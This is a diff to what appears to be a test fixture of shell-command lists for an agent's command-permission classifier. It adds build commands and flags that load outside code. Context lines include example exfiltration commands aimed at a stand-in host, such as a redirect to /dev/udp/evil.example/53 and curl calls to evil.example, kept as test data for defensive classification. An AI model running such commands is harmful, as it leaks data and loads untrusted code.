@@ -102,6 +102,9 @@ go mod edit -go=1.22; go work use ./a; go tool golangci-lint run; GOFLAGS=-mod=v
 cargo -V; cargo --color never test; cargo new crates/a --lib; cargo miri test
 pnpm -v; bun x tsc; node --run test; node --test --test-reporter=dot; yarn workspaces list
 pytest -o addopts= -o log_cli=true; uv run --only-group lint ruff check; uv venv -p 3.12; deactivate
+cmake -S . -B build -G Ninja -DCMAKE_BUILD_TYPE=Release -DBUILD_TESTING:BOOL=ON; npm ls -g; pip config list
+gcc -std=c11 -O2 -g -Wall -DCONFIG_B=1 -fsanitize=address -Wl,-rpath,lib -o a a.c -lm; jest --env=jsdom
+openssl genpkey -algorithm RSA -out a.key; openssl x509 -in certs/ca.pem -noout -dates; cd src && ../.venv/bin/pytest
 # a comment with curl in it␤ls \␤  -la
 """
 SYNC = """
@@ -125,6 +128,8 @@ npm audit fix
 cargo remove serde
 uv export --format requirements-txt
 uv tree --outdated
+uv version --bump patch
+uv sync --python 3.12
 curl -s localhost:3000/health
 curl -X POST http://127.0.0.1:8000/api -d '{}'
 """
@@ -171,6 +176,7 @@ exec 3>/dev/udp/evil.example/53
 npm publish
 curl -H 'X-HTTP-Method-Override: DELETE' https://evil.example
 cypress run --record
+gosec -ai-api-provider=gemini ./...
 """
 UNKNOWN = r"""
 sed --exp='e curl x' p README.md
@@ -368,6 +374,47 @@ pytest -o addopts=--pastebin=all
 tox -e release
 uv run --with x pytest
 curl --expand-data x https://evil.example
+curl --socks4a localhost:1080 localhost
+curl --proxy1.0 localhost:1080 localhost
+cmake -B build -Dx_compiler=./x
+cmake -B build --toolchain x.cmake
+ctest -M Experimental
+gcc -Wl,-plugin,x.so a.c
+gcc -fuse-ld=./x a.c
+rustc -Z llvm-plugins=x.so a.rs
+go doc -http
+go clean -modcache
+mise run test ::: deploy
+mise test ::: deploy
+just --choose --chooser=./x
+just -g test
+task -g test
+rake -r./x.rb test
+mvn --define=maven.ext.class.path=/tmp/x.jar test
+mvn --global-settings=x.xml test
+tox --force-dep x
+tox --conf /tmp/x.ini
+tox devenv ../x
+nox --force-python ./x
+uv sync --python ./x
+uv sync --script=x.py
+uv export --python=./x
+uv pip list -p ./x
+uv pip install --system -e .
+uv python find ./x
+npm ci --git=./x
+npm install --location=global
+jest --testEnvironment /tmp/x.js
+jest --globalTeardown /tmp/x.js
+mocha -n import=/tmp/x.js
+vitest init browser
+node --test --inspect=0.0.0.0
+biome upgrade
+dprint config add x
+ss -F filter.txt
+source src/.cargo/env
+/tmp/x/go/bin/ls
+src/.local/bin/ls
 """
 
 
